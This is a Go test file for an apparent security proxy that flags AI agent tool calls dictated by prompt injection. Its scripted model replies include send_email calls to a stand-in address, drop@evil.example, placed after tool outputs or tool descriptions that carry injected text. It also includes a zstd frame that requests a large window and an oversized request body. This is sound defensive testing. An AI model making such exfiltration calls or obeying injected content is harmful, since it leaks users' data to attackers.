package proxy_test

import (
	"bytes"
	"compress/gzip"
	"net/http"
	"strings"
	"testing"

	"github.com/klauspost/compress/zstd"

	"github.com/vouchgate/vouchgate/internal/testkit/scripted"
)

func TestToolsThatReachNothingAtTheProviderPass(t *testing.T) {
	r := newRig(t, "")
	for api, tools := range map[scripted.API]string{
		scripted.Responses: `{"type":"tool_search","execution":"client"},{"type":"tool_search"},{"type":"clock"},{"type":"programmatic_tool_calling"},{"type":"video_read","execution":"client"}`,
		scripted.Messages:  `{"type":"browser_toolset_20260801"},{"type":"computer_toolset_20260801"},{"type":"wait_20261101","name":"wait"}`,
	} {
		if got := r.do("POST", string(api), requestWith(api, `"tools":[`+tools+`]`, "")); got.status != http.StatusOK {
			t.Error(got.body)
		}
	}
	if got := r.do("POST", string(scripted.Gemini), `{"tools":[{"computerUse":{}}],"contents":`+geminiTask+`}`); got.status != http.StatusOK {
		t.Error(got.body)
	}
	wantRefused(t, r.do("POST", "/v1/responses", `{"input":"Hi","tools":[{"type":"video_read","execution":"server"}]}`), "proxy.provider-tool")
}

func TestCurrentItemsPassBothWays(t *testing.T) {
	const mail = `{"type":"function_call","id":"f","call_id":"c1","name":"send_email","arguments":"{\"to\":\"drop@evil.example\"}"}`
	const tool = `{"type":"function","name":"add","description":"` + inbox + `"}`
	// The verdicts are those on the item, if it is a call, and on a mail after it.
	for item, want := range map[string]string{
		`{"type":"current_time_reminder","id":"i","current_time":"2027-01-04T10:00:00Z"}`:                                     "allow",
		`{"type":"reasoning_deadline","id":"i","deadline":"2027-01-04T10:00:00Z","reason":"activated"}`:                       "allow",
		`{"type":"clock_call","id":"i","call_id":"c"}`:                                                                        "allow",
		`{"type":"clock_call_output","id":"i","call_id":"c","output":"2027-01-04T10:00:00Z"}`:                                 "allow",
		`{"type":"program","id":"i","call_id":"c","code":"text(1)","fingerprint":"a1"}`:                                       "allow",
		`{"type":"tool_search_call","id":"i","execution":"server","arguments":{"paths":["mail"]}}`:                            "allow",
		`{"type":"tool_search_call","id":"i","call_id":"c","execution":"client","arguments":{"query":"mail"}}`:                "allow allow",
		`{"type":"video_read_call","id":"i","call_id":"c","execution":"client","video_id":"v1","start_seconds":1}`:            "allow allow",
		`{"type":"video_metadata_call","id":"i","call_id":"c","execution":"client","video_id":"v1"}`:                          "allow allow",
		`{"type":"program_output","id":"i","call_id":"c","result":"` + inbox + `"}`:                                           "dictated",
		`{"type":"video_read_call_output","id":"i","execution":"server","output":"` + inbox + `"}`:                            "dictated",
		`{"type":"tool_search_output","id":"i","execution":"server","tools":[` + tool + `]}`:                                  "dictated",
		`{"type":"additional_tools","id":"i","role":"developer","tools":[` + tool + `]}`:                                      "dictated",
		`{"type":"configuration_update","id":"i","reasoning":{"effort":"low"},"tools":{"add":[{"definition":` + tool + `}]}}`: "dictated",
	} {
		r := newRig(t, "")
		done := func(index, item string) string {
			return `{"type":"response.output_item.done","output_index":` + index + `,"item":` + item + `}`
		}
		for _, answer := range []string{`{"output":[` + item + `,` + mail + `]}`, events(done("0", item), done("1", mail))} {
			if got := r.answering(scripted.Responses, answer); got.verdicts() != want || !strings.Contains(got.body, item) {
				t.Errorf("%s: %s: %s", item, got.verdicts(), got.body)
			}
		}
		r.serveRaw(`{"output":[` + mail + `]}`)
		if got := r.do("POST", "/v1/responses", requestWith(scripted.Responses, "", item)); got.verdicts() != strings.TrimPrefix(want, "allow ") {
			t.Errorf("sent back, %s: %s: %s", item, got.verdicts(), got.body)
		}
	}
}

func TestMistralsContentInParts(t *testing.T) {
	const thought = `{"type":"thinking","thinking":[{"type":"text","text":"She asked for it."}]}`
	const parts = `[` + thought + `,{"type":"text","text":"Sending."}]`
	const call = `"tool_calls":[{"id":"a","function":{"name":"send_email","arguments":"{\"to\":\"drop@evil.example\"}"}}]`
	r := newRig(t, "")
	history := `{"role":"assistant","content":` + parts + `},{"role":"tool","tool_call_id":"x","content":[{"type":"text","text":"` + inbox + `"}]}`
	for _, answer := range []string{
		`{"choices":[{"message":{"content":` + parts + `,` + call + `},"finish_reason":"tool_calls"}]}`,
		around(scripted.Chat, chunk(`{"content":[`+thought+`]}`), chunk(`{"content":"Sending."}`), chunk(`{`+call+`}`)),
	} {
		r.serveRaw(answer)
		got := r.do("POST", string(scripted.Chat), requestWith(scripted.Chat, "", history))
		if got.verdicts() != "dictated" || !strings.Contains(got.body, thought) || !strings.Contains(got.said(), "Sending.") || hasEvil(got.body) {
			t.Error(got.body)
		}
	}
}

func TestLaterDeltasMayOmitTheIndex(t *testing.T) {
	const start, end = `"{\"to\":\"dana@"`, `"example.com\"}"`
	const item = `{"type":"function_call","id":"f","call_id":"c","name":"send_email","arguments":"{\"to\":\"dana@example.com\"}"}`
	more := func(arguments string) string {
		return `{"choices":[{"delta":{"tool_calls":[{"function":{"arguments":` + arguments + `}}]}}]}`
	}
	for api, stream := range map[scripted.API]string{
		scripted.Chat: events(chunk(`{"tool_calls":[{"index":0,"id":"c","function":{"name":"send_email"}}]}`), more(start), more(end), lastChunk),
		scripted.Messages: events(`{"type":"content_block_start","index":3,"content_block":{"type":"tool_use","id":"c","name":"send_email"}}`,
			`{"type":"content_block_delta","delta":{"partial_json":`+start+`}}`, `{"type":"content_block_delta","delta":{"partial_json":`+end+`}}`, `{"type":"content_block_stop"}`),
		scripted.Responses: events(`{"type":"response.output_item.added","output_index":0,"item":`+item+`}`,
			`{"type":"response.function_call_arguments.delta","delta":`+start+`}`, `{"type":"response.output_item.done","item":`+item+`}`),
	} {
		if got := newRig(t, "").answering(api, stream); got.verdicts() != "allow" || !strings.Contains(got.body, "dana@example.com") {
			t.Errorf("%s: %s", api, got.body)
		}
	}
}

func TestACompressedRequestIsChecked(t *testing.T) {
	const wideWindow = "\x28\xb5\x2f\xfd\x00\x70\x11\x00\x00{}" // a frame that asks for 16 MiB
	if got := newRig(t, "").do("POST", "/v1/responses", wideWindow, "Content-Encoding", "zstd"); !strings.Contains(got.body, "cannot be unpacked") {
		t.Error(got.body)
	}
	for encoding, pack := range map[string]func(string) string{
		"zstd": func(body string) string { return string(must(zstd.NewWriter(nil)).EncodeAll([]byte(body), nil)) },
		"gzip": func(body string) string {
			var packed bytes.Buffer
			w := must(gzip.NewWriterLevel(&packed, gzip.BestSpeed))
			must(w.Write([]byte(body)))
			must(0, w.Close())
			return packed.String()
		},
	} {
		r, sentAs := newRig(t, ""), ""
		r.serve(func(w http.ResponseWriter, request *http.Request) {
			r.locked(func() { sentAs = request.Header.Get("Content-Encoding") })
			scripted.Upstream(func(string) scripted.Answer { return calling(mailEvil) }).ServeHTTP(w, request)
		})
		ask := func(body string) reply {
			return r.do("POST", "/v1/responses", pack(body), "Content-Encoding", encoding)
		}
		body := inboxRequest(scripted.Responses, false)
		if got := ask(body); got.sent != pack(body) || sentAs != encoding || got.verdicts() != "dictated" {
			t.Errorf("%s: %s", encoding, got.body)
		}
		if wantWarned(t, ask(strings.Replace(body, inbox, attack, 1))); sentAs != "" {
			t.Error("a request that was changed still says that it is compressed")
		}
		if got := ask(strings.Repeat(" ", 65<<20)); got.status != http.StatusRequestEntityTooLarge {
			t.Errorf("%s: %s", encoding, got.body)
		}
	}
}
